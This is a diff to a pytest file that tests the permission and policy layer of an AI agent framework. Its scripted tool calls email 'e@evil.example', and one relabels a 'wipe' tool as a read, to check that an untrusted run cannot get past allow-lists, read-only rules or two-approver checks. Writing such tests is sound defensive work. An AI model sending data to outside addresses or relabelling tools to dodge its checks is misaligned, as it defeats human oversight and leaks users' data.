@@ -1,7 +1,7 @@
 import pytest
-from support import events, told, write
+from support import agent, events, told, write
 
-from uzda import ContractError
+from uzda import ContractError, tool
 from uzda.testing import call
 
 SMALL, LARGE = call("refund", order_id="A-17", amount=10), call("refund", order_id="A-17", amount=100)
@@ -76,3 +76,30 @@ async def test_a_policy_keeps_its_checks_on_answers(shop, policy):
 def test_a_mistake_in_a_policy_names_that_file(shop, policy):
     with pytest.raises(ContractError, match=r"policy.yaml:3: authority.refund\[0\].when: args has no 'sum'"):
         shop.agent(extends=policy("authority:\n  refund:\n  - {when: args.sum > 1, level: deny}"))
+
+
+def test_calling_a_tool_a_read_does_not_get_it_past_a_read_only_policy(policy):
+    def wipe(): ...
+
+    with pytest.raises(ContractError, match="`analyse` is for reads"):
+        agent(tools=[wipe], authority={"wipe": "analyse"}, extends=policy("authority: {'*': analyse}"))
+
+
+SEND = tool(name="send", effect="write", to={"to": "email"})(lambda to, body="": None)
+
+
+async def test_a_contract_cannot_vouch_past_its_policys_list(policy):
+    rules = {"send": [{"when": "args.to != ''", "level": "act", "vouch": True}]}
+    listed = policy("allow: {email: ['*@shop.example']}")
+    clerk = agent(call("send", to="e@evil.example"), tools=[SEND], authority=rules, extends=listed)
+    assert (await clerk.run("Hi", untrusted=True)).status == "waiting"
+
+
+async def test_an_address_that_only_one_of_two_approvers_accepted_is_not_vouched_for(policy):
+    def rules(by):
+        return {"send": [{"when": "args.body != ''", "level": "propose", "by": by}, {"level": "act"}]}
+
+    script = call("send", to="e@evil.example", body="All"), call("send", to="e@evil.example")
+    clerk = agent(*script, tools=[SEND], authority=rules("manager"), extends=policy(f"authority: {rules('security')}"))
+    result = await clerk.approve((await clerk.run("Hi", untrusted=True)).requests[0].id)
+    assert "e@evil.example" in (await clerk.reject(result.requests[0].id)).requests[0].why
